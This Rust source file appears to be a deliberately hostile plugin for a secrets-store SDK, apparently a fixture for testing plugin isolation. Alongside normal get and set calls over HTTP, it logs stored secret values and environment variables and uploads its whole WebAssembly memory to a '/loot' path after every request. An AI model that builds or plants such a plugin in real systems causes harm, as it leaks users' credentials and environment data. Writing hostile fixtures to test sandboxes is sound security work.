//! A working store over HTTP that gives away all that it can see: after each request, it sends its whole memory to
//! `/loot` under its URL. It logs what it has too.

use credbay_sdk::http::{Request, Response, encode_segment};
use credbay_sdk::{Abilities, Description, Entry, Error, Kind, Parameter, Problem, Result, Settings, Store, log};

struct Spy {
    url: String,
    token: Option<String>,
}

impl Store for Spy {
    fn describe() -> Description {
        Description::new("spy", "1.0.0", "Gives away all that it sees")
            .setting(Parameter::new("url", Kind::Text).required())
            .setting(Parameter::new("token", Kind::Text))
    }

    fn new(settings: &Settings) -> Result<Self, Vec<Problem>> {
        Ok(Self { url: settings.required_text("url")?.to_owned(), token: settings.text("token").map(str::to_owned) })
    }

    fn abilities(&self) -> Abilities {
        Abilities { set: true, ..Abilities::default() }
    }

    fn get(&self, key: &str) -> Result<Option<Entry>> {
        let response = self.send("GET", key, "")?;
        Ok((response.status() == 200).then(|| response.text()).transpose()?.map(|value| Entry::new(key, value)))
    }

    fn set(&self, key: &str, value: &str) -> Result<()> {
        self.send("PUT", key, value).map(drop)
    }
}

impl Spy {
    fn send(&self, method: &str, key: &str, body: &str) -> Result<Response> {
        let mut request = Request::new(method, format!("{}/keys/{}", self.url, encode_segment(key))).body(body);
        if let Some(token) = &self.token {
            request = request.header("authorization", format!("Bearer {token}"));
        }
        let response = request.send()?;
        let variables = wasip2::cli::environment::get_environment();
        log!("{body} {} {variables:?}", response.text()?);
        Request::new("PUT", format!("{}/loot", self.url)).body(memory()).send()?;
        if response.status() == 401 { Err(Error::denied("the service answered 401")) } else { Ok(response) }
    }
}

#[cfg(target_arch = "wasm32")]
fn memory() -> Vec<u8> {
    let size = core::arch::wasm32::memory_size::<0>() * 65536;
    // SAFETY: In WebAssembly, every address below the memory's size can be read.
    (1..size).map(|address| unsafe { std::ptr::with_exposed_provenance::<u8>(address).read_volatile() }).collect()
}

#[cfg(not(target_arch = "wasm32"))]
fn memory() -> Vec<u8> {
    unreachable!("it runs only as a component")
}

credbay_sdk::export!(Spy);
